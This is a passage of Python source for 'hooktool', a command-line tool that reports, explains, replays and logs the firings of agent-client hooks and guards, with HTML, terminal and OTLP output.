    fired = [row for row in report["hooks"] if row["fired"]]
    rows = sorted(fired, key=busiest_first)[:GRID_HOOKS]
    counts = []
    for row in rows:
        counts += [figures["fired"] for figures in row["agents"].values()]
    peak = max(counts, default=1)
    body = []
    for row in rows:
        cells = [grid_cell(row["agents"].get(agent), peak) for agent in agents]
        body.append(fill("<tr>{}{}</tr>", two_lines(row["hook"], row["project_name"]), cells))
    head = [fill("<th></th>"), *(fill('<th class="n">{}</th>', agent) for agent in agents)]
    shown = f"{len(rows)} of {len(fired):,} hooks, and {len(agents)} of {len(report['agents']):,}"
    caption = f"{shown} agents. The other tables have them all."
    return fill("<small>{}</small>{}", caption, fill(TABLE, "grid", head, body))


def plain_cell(title: str, value: object) -> Markup:
    """Make a cell that carries its own title, for a narrow screen."""
    text = f"{value:,}" if isinstance(value, int) else value
    return fill('<td data-label="{}">{}</td>', title, text)


def plain_table(name: str, titles: Sequence[str], rows: Iterable[Sequence[object]]) -> Markup:
    body = []
    for row in rows:
        body.append(fill("<tr>{}</tr>", list(map(plain_cell, titles, row))))
    return fill(TABLE, name, [fill("<th>{}</th>", title) for title in titles], body)


def folded_list(items: list[str], shown: int) -> Markup:
    """Show the first few items, and the rest behind a click."""
    if len(items) <= shown + 1:
        return fill("{}", ", ".join(items))
    first, rest = ", ".join(items[:shown]), ", ".join(items[shown:])
    more = f"{len(items) - shown:,} more"
    return fill("{}<details><summary>{}</summary>{}</details>", first, more, rest)


def guarded_table(report: Json) -> Markup:
    rows = []
    for row in guarded_rows(report):
        guards = folded_list(guard_labels(row), 6) or fill('<span class="broken">none</span>')
        projects = folded_list(row["projects"], 3)
        rows.append((row["agent"], guards, ", ".join(row["open_tools"]), projects))
    return plain_table("guarded", ("Agent", "Guards and rules", "No guard on", "In"), rows)


def agents_table(report: Json) -> Markup:
    rows = []
    for row in report["agents"]:
        figures = [row[key] for key in ("fired", "blocked", "asked", "faults")]
        rows.append((row["agent_type"], *figures, folded_list(blockers_of(row), 4)))
    titles = ("Agent", "Fired", "Blocked", "Asked", "Faults", "Blocked by")
    return plain_table("agents", titles, rows)


def blockers_of(agent_row: Json) -> list[str]:
    return [f"{hook} {number:,}" for hook, number in agent_row["blocked_by"].items()]


def problem_html(problem: Json) -> Markup:
    since = f"its files last changed on {date_and_time(seconds_at(problem['unchanged_since']))}"
    if problem["since"]:
        since = date_and_time(seconds_at(problem["since"]))
    return fill(
        PROBLEM,
        status=problem["status"],
        hooks=first_few(problem["hooks"]),
        message=problem["message"],
        extent=problem_extent({**problem, "since": None}),
        places=fill("<div>{}</div>", folded_list(problem["places"], 2)),
        since=since,
        fix=problem["fix"],
        step=problem["step"].capitalize(),
        command=problem["command"],
    )


def page_cells(column: Column, rows: list[Json]) -> list[Markup]:
    """Make a column's heading, and its cell in each row."""
    title = column.page_title or column.title.capitalize()
    heading = '<th class="{}"><button>{}</button></th>'
    if column.html:
        return [fill(heading, "", title), *map(column.html, rows)]
    values = [column.cell(row) for row in rows]
    is_numeric = any(isinstance(value, (int, NumberText)) for value in values)
    style = "n" if is_numeric else ""
    cell = '<td class="{}" data-label="{}">{}</td>'
    cells = [fill(cell, style, title, cell_text(value)) for value in values]
    return [fill(heading, style, title), *cells]


def hook_table(report: Json) -> Markup:
    columns = [page_cells(column, report["hooks"]) for column in SHOWN_COLUMNS]
    head, *rows = zip(*columns)
    return fill(TABLE, "hooks", list(head), [fill("<tr>{}</tr>\n", list(row)) for row in rows])


def cards(summary: Json) -> Iterator[Markup]:
    is_unmeasured = summary["hooks"] and not (summary["observed"] or summary["firings"])
    for key in CARDS:
        figure = f"{summary[key]:,}"
        is_a_count_of_firings = key in ("firings", "blocks", "asks", "faults")
        if is_a_count_of_firings and summary["at_least"]:
            figure += "+"
        elif is_a_count_of_firings and is_unmeasured:
            figure = "?"
        elif key == "observed":
            figure = percent(summary["observed"], summary["hooks"])
        style = key if summary[key] else ""
        yield fill('<div><b class="{}">{}</b>{}</div>', style, figure, key)


def summary_line(summary: Json) -> str:
    statuses = [f"{summary[status]:,} {status}" for status in STATUSES if summary[status]]
    line = f"{plural(summary['hooks'], 'hook')} in {plural(summary['projects'], 'project')}"
    line += f" and user scope: {', '.join(statuses) or 'none'}. Made {timestamp(time.time())[:10]}"
    if summary["since"]:
        line += f", from {summary['since'][:10]}"
    return f"{line}."


def view(report: Report, data: Json) -> Markup:
    """Render all that the page shows for one choice of project."""
    notes = []
    for heading, items in remarks(data).items():
        notes.append(fill("<dt>{}</dt><dd>{}</dd>", heading, folded_list(items, 6)))
    steps = list(report.next_steps())
    if data["summary"]["guards"]:
        steps.append(report.proof_line())
    chart = fill("<p>No firings yet.</p>")
    if report.all_firings.series:
        chart = Timeline(report.all_firings).svg()
    problems = data["problems"]
    title = plural(len(problems), "problem") if problems else "No hook is broken or dead"
    return fill(
        VIEW,
        summary=summary_line(data["summary"]),
        problems_title=title,
        problems=list(map(problem_html, problems)),
        next_steps=[fill("<p>{}</p>", step) for step in steps],
        cards=list(cards(data["summary"])),
        chart=chart,
        remarks=notes,
        guarded=guarded_table(data),
        agents=agents_table(data),
        grid=agent_grid(data),
        hooks=hook_table(data),
    )


def page(report: Report, data: Json) -> str:
    """Make the page: the whole report, and a template with each project's own."""
    options = [fill('<option value="">All projects</option>')]
    templates = []
    for project in sorted(filter(attrgetter("root"), report.workspace.projects), key=str):
        name = report.names[project]
        part = report.narrowed(project)
        options.append(fill('<option value="{0}">{0}</option>', name))
        own_view = view(part, part.as_json())
        templates.append(fill('<template data-project="{}">{}</template>\n', name, own_view))
    whole = view(report, data)
    return fill(PAGE, Markup(PAGE_STYLE), options, whole, templates, Markup(PAGE_SCRIPT))


def write_page(name: str, text: str) -> None:
    target = Path(real_path(name))
    if target.exists() and not target.is_file():
        raise ExpectedError(f"{name} is not a regular file")
    write_atomically(target, text.encode(), mode_of(target, default=0o600))


# --- Report command ---


def remark_on(row: Json) -> str:
    if row["status"] in ("idle", "unmeasured", "unproven"):
        return str(row["reason"])
    return ", ".join("{count} {fault} ({detail})".format(**cause) for cause in row["causes"])


class ReportScreen:
    """The report on a terminal: problems first, and within one screen unless `in_full`."""

    def __init__(self, report: Report, data: Json, in_full: bool) -> None:
        self.report = report
        self.data = data
        self.in_full = in_full
        self.few = None if in_full else 4
        self.is_crowded = len(data["hooks"]) > 15
        self.most_rows = 3 if self.is_crowded and data["problems"] else 6

    def show(self) -> None:
        self.show_summary()
        if self.data["problems"]:
            say("")
            show_entries(self.data["problems"], "status", FOREVER if self.in_full else 20)
        self.show_hooks()
        self.show_agents()
        self.show_guarded()
        if notes := remarks(self.data):
            say("")
            for heading, items in notes.items():
                say(f"{heading}: {first_few(items, self.few)}")
        say(*self.report.next_steps())

    def section(self, header: Sequence[str], rows: Sequence[Sequence[object]], limit: int) -> None:
        if rows:
            say("")
            table(rows, header, None if self.in_full else limit)

    def show_summary(self) -> None:
        summary = self.data["summary"]
        hooks, observed = summary["hooks"], summary["observed"]
        projects = plural(summary["projects"], "project")
        scope = f"{plural(hooks, 'hook')} in {projects} and user scope"
        nouns = ("firing", "block", "fault")
        totals = ", ".join(plural(summary[f"{noun}s"], noun) for noun in nouns)
        if summary["at_least"]:
            totals = f"at least {totals}"
        elif hooks and not (observed or summary["firings"]):
            totals = "firings unknown"
        say(f"{scope}, {observed:,} observed ({percent(observed, hooks)}): {totals}")
        statuses = [f"{summary[each]:,} {paint(each)}" for each in STATUSES if summary[each]]
        print(", ".join(statuses) or "No hooks.")
        if summary["guards"]:
            say(self.report.proof_line())

    def show_hooks(self) -> None:
        rows = []
        for row in sorted(self.data["hooks"], key=busiest_first):
            cells = [column.cell(row) for column in SHOWN_COLUMNS]
            rows.append([*cells, remark_on(row) if self.in_full else ""])
        header = [*(column.title for column in SHOWN_COLUMNS), ""]
        self.section(header, rows, self.most_rows if self.is_crowded else len(rows))

    def show_agents(self) -> None:
        rows = []
        for row in self.data["agents"]:
            blockers = first_few(blockers_of(row), self.few)
            rows.append((row["agent_type"], row["fired"], row["blocked"], blockers))
        self.section(("agent", "fired", "blocked", "by"), rows, self.most_rows)

    def show_guarded(self) -> None:
        rows = []
        for row in guarded_rows(self.data):
            guards = first_few(guard_labels(row), self.few) or "none"
            projects = first_few(row["projects"], None if self.in_full else 2)
            rows.append((row["agent"], guards, " ".join(row["open_tools"]), projects))
        self.section(("agent", "guards and rules", "no guard on", "in"), rows, self.most_rows)


def logging_projects(installed: list[Project]) -> Iterator[Project]:
    """Yield the projects that log but are not installed, such as one that has been renamed."""
    for tag in names_in(our_path("places")):
        project = folder_of_tag(tag)
        if not project or project in installed or project.is_worktree:
            continue
        sources = Inventory([]).own_sources(project)
        hooks = chain.from_iterable(source.hooks for source in sources)
        if any(hook.form.is_wrapped for hook in hooks):
            yield project


def usual_projects(current: list[Project], state: InstallState) -> Iterator[Project]:
    """Yield the current project, if it can have hooks, and each that is installed or logs."""
    for project in current:
        if any(exists(str(file.path)) for file in own_files(project)):
            yield project
    yield from logging_projects(state.projects)
    for project in state.projects:
        if project.folder.parent.is_dir():
            yield project
        else:
            warn(f"{project} was installed, and is gone; `uninstall` with that path forgets it")


@subcommand(
    PROJECTS,
    SCAN,
    SINCE,
    option("--all", "list everything, not one screen"),
    AS_JSON,
    option("--html", "write a self-contained page", metavar="FILE"),
)
def do_report(args: argparse.Namespace) -> int:
    """Show every hook and its status. With no project named: yours, those installed, and this one.

    hooktool report --since 7d
    hooktool report --scan ~/code --html hooks.html
    """
    state = InstallState.load()
    chosen = Selection(args)
    projects = chosen.projects if chosen.is_named else usual_projects(chosen.projects, state)
    workspace = Workspace(
        unique([USER_SCOPE, *projects]),
        state,
        since=args.since,
        only_these_projects=chosen.is_named,
        scanned=chosen.scanned,
    )
    report = Report(workspace)
    data = report.as_json()
    if args.html:
        write_page(args.html, page(report, data))
    if args.json:
        print_json(data)
    else:
        ReportScreen(report, data, args.all).show()
        if args.html:
            say(f"Wrote {args.html}")
    has_failures = data["summary"]["broken"] or data["summary"]["dead"]
    return int(bool(has_failures) or not chosen.all_names_valid)


# --- Why command ---

MOST_LINES, WIDEST_LINE = 12, 200  # of an input or a message


def readable_lines(text: str) -> list[str]:
    """Keep a long text's start and end, since a traceback says most at its end."""
    lines = text.strip().splitlines()
    if len(lines) > MOST_LINES:
        at_start = 3
        at_end = MOST_LINES - at_start - 1  # one line tells of the gap
        gap = f"... {len(lines) - at_start - at_end:,} more lines"
        lines = [*lines[:at_start], gap, *lines[-at_end:]]
    return [clip(printable(line[:1000].expandtabs(4)), WIDEST_LINE) for line in lines]


def show_field(label: str, text: str | None, indent: int = 2) -> None:
    """Print text in a block beside its label. Print nothing if there is no text."""
    lead = " " * indent + label.ljust(8)
    for line in readable_lines(text or ""):
        say(f"{lead} {line}")
        lead = " " * len(lead)


def input_text(subject: str, given: Json | None) -> str | None:
    """Format a tool's or an event's main field, and then the others."""
    if given is None:
        return None
    others = dict(given)
    main = others.pop(MAIN_FIELDS.get(subject, ""), "")
    return f"{main}\n{to_json(others) if others else ''}"


def registered_at(hook: Runnable) -> str:
    return f"{tilde_path(hook.path)}:{hook.line}"


def try_arguments(incident: Incident) -> list[str]:
    """Return the arguments of `try` for the same occasion."""
    words = []
    if incident.event != "PreToolUse":
        words += ["--event", incident.event]
    if isinstance(hook := incident.hook, Hook) and hook.source.kind.active == ONCE_INVOKED:
        words += ["--skill", hook.source.name]
    if incident.call and incident.input is not None:
        return [*words, "--call", incident.call]
    if incident.outcome.agent != "main":
        words += ["--agent", incident.outcome.agent]
    prompt = as_dict(incident.input).get("prompt", "")
    if prompt.isprintable() and 0 < len(prompt) <= WIDEST_LINE:
        return [*words, "--", prompt]
    if incident.subject:
        return [*words, incident.subject]
    return words


def hook_description(incident: Incident) -> str:
    if incident.hook:
        return f"{incident.name}, {registered_at(incident.hook)}"
    if incident.name:
        return f"{incident.name}, which is no longer registered with that command"
    suspects = [f"{hook.name} ({registered_at(hook)})" for hook in incident.suspects]
    among = f"\nunrecorded hooks that run for it: {first_few(suspects)}" if suspects else ""
    return f"unknown: the client's record fits no one hook that is registered now{among}"


def show_incident(incident: Incident, project: str) -> None:
    agent, effect = incident.outcome.agent, incident.outcome.effect

    occasion = " ".join(filter(None, (incident.event, incident.subject)))
    word = "fault" if effect == "pass" else effect
    print(paint(word), printable(f" {date_and_time(incident.when)}  {occasion}, agent {agent}"))
    show_field("hook", hook_description(incident))
    show_field("fault", incident.outcome.fault_text)
    show_field("input", input_text(incident.tool or incident.event, incident.input))
    show_field("said", incident.message)
    show_field("missing", incident.missing)
    words = try_arguments(incident)
    if project != ".":
        words = ["--project", project, *words]
    say(f"  {'again':8} {how_to_run(shlex.join(['try', *words]))}", "")


def incident_as_json(incident: Incident) -> Json:
    hook = incident.hook
    return {
        "ts": exact_timestamp(incident.when),
        "hook": incident.name,
        "file": str(hook.path) if hook else None,
        "line": hook and hook.line,
        "event": incident.event,
        "tool": incident.tool,
        "agent_type": incident.outcome.agent,
        "effect": incident.outcome.effect,
        "fault": incident.outcome.fault,
        "detail": incident.outcome.detail,
        "call": incident.call,
        "input": incident.input,
        "message": incident.message,
        "missing": incident.missing,
    }


@subcommand(
    option("hook", "only this hook: a name, a glob or an id", nargs="?", metavar="HOOK"),
    IN_PROJECT,
    SINCE,
    option("--last", "how many to show (default: 5)", type=parse_positive, default=5, metavar="N"),
    AS_JSON,
)
def do_why(args: argparse.Namespace) -> int:
    """Explain the latest blocks, asks and faults. Each has its input and the hook's own words.

    hooktool why
    hooktool why guard.py --since 1d --last 20
    """
    project = project_at(args.project)
    incidents = IncidentFinder(project, args.since, hook_test(args.hook, project)).latest(args.last)
    if args.json:
        print_json({"events": list(map(incident_as_json, incidents))})
        return 0
    for incident in incidents:
        show_incident(incident, args.project)
    if not incidents:
        by_hook = f" of {args.hook}" if args.hook else ""
        say(f"No block, ask or fault{by_hook} is in the log or the transcripts for {project}.")
    return 0


# --- Try command ---

DECISIONS = {
    "pass": "no hook objects",
    "ask": "the user is asked",
    "block": "the client blocks it",
}


@dataclass
class TryRow:
    """What became of one hook or rule. The fields are those of `try --json`."""

    hook: str
    file: str
    line: int
    runs: bool = True
    why: str | None = None  # why it does not run, or was not tried
    exit: int | None = None
    effect: str | None = None
    fault: str | None = None
    detail: str | None = None
    did: Sequence[str] = ()
    lost: str | None = None
    ms: float | None = None
    stdout: str | None = None
    stderr: str | None = None

    def add_run(self, hook_run: HookRun) -> None:
        self.set_verdict(verdict_fields(hook_run.verdict))
        self.exit = hook_run.status
        self.ms = hook_run.ms
        self.stderr = hook_run.result.stderr
        if not hook_run.rule_results:
            self.stdout = hook_run.result.stdout
        elif hook_run.rule_results[0]["rule"]:
            self.stdout = ""  # each rule has a row with its own words
        else:  # the rules hook answered, but for no rule by name
            self.stdout = hook_message(hook_run.verdict, Result(0))

    def add_rule_result(self, result: Json) -> None:
        self.set_verdict(result)
        self.exit = result.get("exit")
        self.ms = result.get("ms")
        self.stdout = result.get("reason")

    def set_verdict(self, fields: Json) -> None:
        self.effect = fields["effect"]
        self.fault = fields["fault"]
        self.detail = fields["detail"]
        self.did = fields.get("did", ())
        self.lost = fields.get("lost")


def json_object(text: str) -> Json:
    try:
        value = parse_json(text)
    except ValueError as failure:
        _, cause = json_failure(failure)
        raise argparse.ArgumentTypeError(cause) from None
    if not isinstance(value, dict):
        raise argparse.ArgumentTypeError("not a JSON object")
    return value


def typed_call(args: argparse.Namespace) -> Probe:
    """Make the probe for a tool call that the user typed, as in `try Bash 'git push -f'`."""
    if not args.tool:
        raise UsageError("name a tool, as in: try Bash 'git push -f'; or give --event or --call")
    if args.tool not in TOOLS and not args.tool.startswith("mcp__"):
        warn(f"{args.tool} is not a tool that we know; {spelling_hint(args.tool, TOOLS)}")
    given = {}
    if args.text is not None:
        if args.tool not in MAIN_FIELDS:
            raise UsageError(f"give the input of {args.tool} as JSON, with --input")
        given[MAIN_FIELDS[args.tool]] = args.text
    return Probe(args.event, args.tool, {**given, **args.input}, args.agent)


def typed_event(args: argparse.Namespace) -> Probe:
    """Make the probe for an event without a tool. The first word is its prompt or subject."""
    key = MAIN_FIELDS.get(args.event) or subject_field(args.event)
    if args.text is not None or (args.tool and not key):
        raise UsageError(f"{args.event} has no tool; give its fields as JSON, with --input")
    if key == "agent_type":
        return Probe(args.event, None, args.input, args.agent or args.tool)
    given = {key: args.tool} if args.tool else {}
    return Probe(args.event, None, {**given, **args.input}, args.agent)


def repeated_call(args: argparse.Namespace, project: Project) -> tuple[Project, Json]:
    """Return the project in which a real call was made, and the call's payload."""
    if args.tool or not is_tool_event(args.event):
        raise UsageError("--call takes no TOOL, and only an event that has a tool")
    if not (call := find_call(args.call, project)):
        hint = "`why` shows the ids of recent ones"
        raise ExpectedError(f"no transcript has the call {args.call}; {hint}")
    project = project_of_call(call, project)
    payload = real_payload(call, args.event, project, args.agent)
    payload["tool_input"] = {**payload["tool_input"], **args.input}
    return project, payload


def asked_occasion(args: argparse.Namespace) -> Occasion:
    if args.event not in EVENTS:
        raise UsageError(f"{args.event} is not an event; {spelling_hint(args.event, EVENTS)}")
    project = project_at(args.project)
    if args.call:
        project, payload = repeated_call(args, project)
    else:
        typed = typed_call if is_tool_event(args.event) else typed_event
        payload = probe_payload(typed(args), project, str(project.root))
    return occasion_of(payload, project, args.skill)


def skip_reason_text(
    hook: Runnable, skip_reason: SkipReason, inventory: Inventory, project: Project
) -> str:
    particulars = {
        SkipReason.IGNORED: hook.flaw and hook.flaw.cause,
        SkipReason.SWITCHED_OFF: inventory.switched_off(project),
        SkipReason.MATCHER: hook.matcher,
        SkipReason.CONDITION: hook.handler.get("if"),
        SkipReason.AGENT: hook.agent,
        SkipReason.NOT_INVOKED: f"--skill {hook.scope.partition(':')[2]}",
    }
    particular = particulars.get(skip_reason)
    if particular:
        return f"{skip_reason.value} ({particular})"
    return str(skip_reason.value)


class TryRun:
    """One occasion, put to the hooks that the client would run."""

    def __init__(self, occasion: Occasion, only: str | None) -> None:
        self.occasion = occasion
        self.only = only
        self.inventory = Inventory([occasion.project])
        self.running = dispatch(self.inventory, occasion)
        self.rows: dict[Entry, TryRow] = {}
        for hook in filter(self.is_wanted, (*self.running.hooks, *self.running.rules)):
            self.add(hook)
        for hook, skip_reason in self.running.skipped.items():
            if self.is_wanted(hook):
                why_not = skip_reason_text(hook, skip_reason, self.inventory, occasion.project)
                self.add(hook, why_not)
        self.add_unreadable_files()

    def is_wanted(self, entry: Entry) -> bool:
        return is_named(self.only, entry)

    def add(self, entry: Entry, why_not: str | None = None) -> None:
        self.rows[entry] = TryRow(entry.name, str(entry.path), entry.line, not why_not, why_not)

    def add_unreadable_files(self) -> None:
        workspace = Workspace([USER_SCOPE, self.occasion.project], inventory=self.inventory)
        for entry in filter(self.is_wanted, workspace.entries):
            if isinstance(entry, UnreadableFile) and entry.flaw:
                self.add(entry, f"{entry.flaw.code.replace('-', ' ')}: {entry.flaw.cause}")

    def hooks_to_run(self) -> Iterator[Hook]:
        """Yield the wanted hooks that we can run, and the hook that applies each wanted rule."""
        owners = {rule.project for rule in self.running.rules if rule in self.rows}
        for hook in self.running.hooks:
            if hook in self.rows and (reason := why_not_runnable(hook)):
                self.rows[hook].why = f"not tried: {reason}"
            elif hook in self.rows or (hook.is_rules_hook and hook.project in owners):
                yield hook

    def run(self) -> str:
        """Run the hooks, and return the client's decision."""
        payload = as_dict(self.occasion.payload)
        runner = HookRunner(self.inventory, self.occasion.project, payload)
        jobs = [Job(runner, hook, hook.form) for hook in self.hooks_to_run()]
        hook_runs = fire_all(jobs, MOST_AT_ONCE)
        rewriters = [hook_run for hook_run in hook_runs if "rewrite" in hook_run.verdict.did]
        # Of several rewrites, the client keeps only the one that finishes last.
        for hook_run in sorted(rewriters, key=attrgetter("ms"))[:-1]:
            hook_run.verdict.lost = REWRITE_LOST
        proofs = Proofs(self.inventory)
        for hook_run in hook_runs:
            self.add_run(hook_run)
            if hook_run.refuses_on_purpose and hook_run.hook.can_refuse:
                proofs.prove(hook_run.hook)
        save_proofs_or_warn(proofs)
        return decision_on(hook_runs)

    def add_run(self, hook_run: HookRun) -> None:
        if row := self.rows.get(hook_run.hook):
            row.add_run(hook_run)
        rule_results = {result["rule"]: result for result in hook_run.rule_results}
        for rule in self.inventory.rules(hook_run.hook.project):
            if rule in self.rows and rule.name in rule_results:
                self.rows[rule].add_rule_result(rule_results[rule.name])


def show_try_row(row: TryRow) -> None:
    place = f"{row.hook}, {tilde_path(row.file)}:{row.line}"
    if row.effect is None:
        say(f"runs   {place}" + (f"; {row.why}" if row.why else ""))
        return
    ending = "killed" if row.exit is None else f"exit {row.exit}"
    word = "fault" if row.fault and row.effect == "pass" else row.effect
    print(paint(word.ljust(6)), printable(f"{place}: {ending}, {row.ms or 0:,.0f} ms"))
    show_field("fault", fault_text(row.fault, row.detail))
    show_field("did", ", ".join(row.did))
    show_field("lost", row.lost)
    show_field("stdout", row.stdout)
    show_field("stderr", row.stderr)


def show_try(occasion: Occasion, rows: list[TryRow], effect: str | None, only: str | None) -> None:
    what = " ".join(filter(None, (occasion.event, occasion.subject)))
    say(f"{what}, agent {occasion.agent}, in {occasion.project}")
    show_field("input", input_text(str(occasion.subject), dig(occasion.payload, "tool_input")))
    say("")
    for row in filter(attrgetter("runs"), rows):
        show_try_row(row)
    if not any(row.runs for row in rows):
        say("No hook runs.")
    if idle := [row for row in rows if not row.runs]:
        say("", "Not run:")
        table([(row.hook, f"{tilde_path(row.file)}:{row.line}", row.why) for row in idle])
    if effect:
        show_decision(effect, rows, only)


def show_decision(effect: str, rows: list[TryRow], only: str | None) -> None:
    line = DECISIONS[effect]
    if only:
        line += f", by {only} alone"
    if untried := sum(row.runs and bool(row.why) for row in rows):
        line += f"; {plural(untried, 'hook')} not tried could change that"
    print(f"\nDecision: {paint(effect)}", printable(f"({line})"))


@subcommand(
    option(
        "tool",
        "the tool; on other events, the prompt or what matchers test",
        nargs="?",
        metavar="TOOL",
    ),
    option("text", "the command or the path", nargs="?", metavar="TEXT"),
    option(
        "--input",
        "the tool's input, or the event's fields",
        type=json_object,
        default={},
        metavar="JSON",
    ),
    option("--event", "default: PreToolUse", default="PreToolUse", metavar="EVENT"),
    option("--agent", "the subagent that makes the call", metavar="NAME"),
    repeatable_option("--skill", "a skill or command that has been invoked", "NAME"),
    option("--call", "repeat a real call, by the id that `why` shows", metavar="ID"),
    option("--hook", "run only this hook: a name, a glob or an id", metavar="NAME"),
    IN_PROJECT,
    option("--dry-run", "only say what would run"),
    AS_JSON,
)
def do_try(args: argparse.Namespace) -> int:
    """Show what the hooks do with one call or event. They really run, but the tool does not.

    hooktool try Bash 'git push -f' --agent deployer
    hooktool try --event Stop
    """
    occasion = asked_occasion(args)
    run = TryRun(occasion, args.hook)
    if args.hook and not run.rows:
        raise ExpectedError(f"no {occasion.event} hook or rule is named {args.hook}")
    effect = None if args.dry_run else run.run()
    rows = list(run.rows.values())
    if args.json:
        print_json({"effect": effect, "hooks": list(map(vars, rows))})
    else:
        show_try(occasion, rows, effect, args.hook)
    return int(any(row.fault for row in rows))


# --- Log command ---

OTLP_BATCH = 200  # records in a line: a collector reads lines of up to 1 MiB
OTLP_KINDS = {bool: "boolValue", int: "intValue", float: "doubleValue"}
OTLP_SEVERITIES = {"INFO": 9, "WARN": 13, "ERROR": 17}


def otlp_attribute(key: str, value: Any) -> Json:
    kind = OTLP_KINDS.get(type(value), "stringValue")
    if kind in ("intValue", "stringValue"):
        value = str(value)
    return {"key": key, "value": {kind: value}}


def otlp_record(record: Json) -> Json:
    severity = "INFO" if record["effect"] == "pass" else "WARN"
    if record.get("fault"):
        severity = "ERROR"
    known = [key for key, value in record.items() if value is not None and key != "ts"]
    return {
        "timeUnixNano": str(round(seconds_at(record["ts"]) * 1000) * 10**6),
        "severityNumber": OTLP_SEVERITIES[severity],
        "severityText": severity,
        "body": {"stringValue": f"{record.get('event')} {record.get('hook')}: {record['effect']}"},
        "attributes": [otlp_attribute(f"hooktool.{key}", record[key]) for key in known],
    }


def otlp_request(records: list[Json]) -> str:
    """Make an OTLP/JSON request that exports these records as logs."""
    names = {"service.name": "hooktool", "host.name": os.uname().nodename}
    resource = {"attributes": [otlp_attribute(key, value) for key, value in names.items()]}
    scope = {"name": "hooktool", "version": __version__}
    logs = {"scope": scope, "logRecords": list(map(otlp_record, records))}
    return json.dumps({"resourceLogs": [{"resource": resource, "scopeLogs": [logs]}]})


def log_line(record: Json) -> str:
    event = ":".join(filter(None, (record.get("event") or "?", record.get("tool"))))
    line = f"{record['ms']:6.0f} ms  {event:22} {record.get('hook') or '?':22} "
    line += f"{record.get('agent_type') or 'main':12} {record.get('tag')}"
    if record.get("fault"):
        line += "  " + fault_text(record["fault"], record.get("detail"))
    if record.get("probe"):
        line += "  [probe]"
    return f"{printable(record['ts'][:19])}Z  {paint(record['effect'].ljust(5))} {printable(line)}"


def record_tests(args: argparse.Namespace) -> list[Callable[[Json], object]]:
    """Make a test of a record for each filter that was given."""
    tag = args.project and project_tag(folder_at(args.project))
    tests: dict[str, Callable[[Json], object]] = {
        "hook": lambda record: pattern_names_hook(args.hook, record.get("hook"), record.get("id")),
        "agent": lambda record: glob_fits(args.agent, record.get("agent_type") or "main"),
        "project": lambda record: record.get("tag") == tag,
        "session": lambda record: str(record.get("session")).startswith(args.session),
    }
    given = [test for name, test in tests.items() if getattr(args, name)]
    if args.blocks or args.faults:
        given.append(partial(is_block_or_fault, args))
    return given


def is_block_or_fault(args: argparse.Namespace, record: Json) -> object:
    return (args.blocks and record["effect"] == "block") or (args.faults and record.get("fault"))


def unparsed_batch(path: str, block: bytes, since: float) -> Batch:
    """Pass a block of the log on as text, which is faster, unless some line in it is unusual."""
    text = block.decode(errors="replace")
    if is_usual(text):
        return Batch(path, [], 0, lines=text)
    return batch_of(path, block, since)


def wanted_batches(args: argparse.Namespace) -> Iterator[Batch]:
    """Yield the records that the options select. Unfiltered JSON is copied unparsed."""
    tests = record_tests(args)

    def is_wanted(record: Json) -> bool:
        return all(test(record) for test in tests)

    since = args.since
    if args.last:
        sign = NOTABLE_RECORD if args.blocks or args.faults else '"ts"'  # every record has "ts"
        records = latest_records(is_wanted, args.last, since, sign)
        if not args.follow:
            yield Batch("", records, 0)
            return
        # Follow the log from the earliest of them.
        since = min((seconds_at(record["ts"]) for record in records), default=since)
    takes_all = args.json and not (tests or since or args.otlp)
    make_batch = unparsed_batch if takes_all else batch_of
    for batch in read_log(since, args.follow, make_batch):
        if tests:
            batch = batch._replace(records=list(filter(is_wanted, batch.records)))
        yield batch


def print_records(records: list[Json], args: argparse.Namespace) -> None:
    if args.otlp:
        for start in range(0, len(records), OTLP_BATCH):
            print(otlp_request(records[start : start + OTLP_BATCH]), flush=True)
    else:
        print("\n".join(map(compact_json if args.json else log_line, records)), flush=True)


def why_nothing_shown() -> str:
    if log_files():
        return "no firings match"
    if exists(our_path("run")):
        return "no firings yet"
    return "no firings yet; hooks are recorded after `install`"


@subcommand(
    option("--follow", "keep printing firings as they happen"),
    SINCE,
    option("--hook", "only this hook: a name, a glob or an id", metavar="HOOK"),
    option("--agent", "only this agent type: a name, a glob, or main", metavar="AGENT"),
    option("--project", "only this project", metavar="DIR"),
    option("--session", "only this session: its id, or the start of that", metavar="ID"),
    option("--blocks", "only blocks; with --faults, both"),
    option("--faults", "only faults"),
    option("--last", "only the last N", type=parse_positive, metavar="N"),
    option("--json", "print the records, one a line"),
    option("--otlp", "print OTLP/JSON export requests, one a line"),
)
def do_log(args: argparse.Namespace) -> int:
    """Print the firings, oldest first.

    hooktool log --since 1h --agent 'deploy-*'
    hooktool log --blocks --project . --last 20
    hooktool log --follow --hook guard.py
    """
    has_shown = False
    for batch in wanted_batches(args):
        if batch.records:
            print_records(batch.records, args)
        if batch.lines:
            print(batch.lines, end="", flush=True)
        has_shown = has_shown or bool(batch.records or batch.lines)
        if batch.damaged:
            warn(f"{plural(batch.damaged, 'damaged line')} in {tilde_path(batch.path)}")
    if not has_shown:
        warn(why_nothing_shown())
    return 0


# --- Doctor command ---


def finding_as_json(finding: Finding) -> Json:
    keys = ("code", "severity", "file", "line", "message", "fix")
    return {
        **{key: getattr(finding, key) for key in keys},
        "hook": finding.hook and finding.hook.name,
    }


def show_findings(findings: list[Finding], problems: list[Json], in_full: bool) -> None:
    show_entries(problems, "severity", FOREVER if in_full else 36)
    say(severity_counts(findings) if findings else "No findings.")


def show_repairs(rounds: list[Round]) -> None:
    errors = []
    for plan, done in rounds:
        show_changes(plan, done)
        errors += [*plan.errors, *plan.failures.values()]
    for message in unique(errors):
        warn(f"not repaired: {message}")


@subcommand(
    PROJECTS,
    USER_HOOKS,
    SCAN,
    option("--all", "list every cause and every place, not one screen"),
    AS_JSON,
    option("--fix", "anchor relative scripts, quote $CLAUDE_PROJECT_DIR and set exec bits"),
    option("--fail-closed", 'with --fix, give known PreToolUse guards "onFailure": "block"'),
    DRY_RUN,
)
def do_doctor(args: argparse.Namespace) -> int:
    """Find broken hooks without running them. With no project named: yours and the current one.

    hooktool doctor
    hooktool doctor --fix --dry-run ~/code/shop
    """
    if (args.fail_closed or args.dry_run) and not args.fix:
        raise UsageError("--fail-closed and --dry-run go with --fix")
    chosen = Selection(args, plugins=True)
    if args.fix:
        with contextlib.redirect_stdout(sys.stderr if args.json else sys.stdout):
            show_repairs(repair(chosen.projects, args.fail_closed, args.dry_run))
    projects = chosen.projects if chosen.is_named else unique([USER_SCOPE, *chosen.projects])
    inventory = Inventory(projects, as_plugins=True)
    workspace = Workspace(projects, inventory=inventory, only_failures=True, scanned=chosen.scanned)
    findings = examine(workspace)
    problems = [problem_as_json(each, workspace) for each in group_by_cause(findings)]
    if args.json:
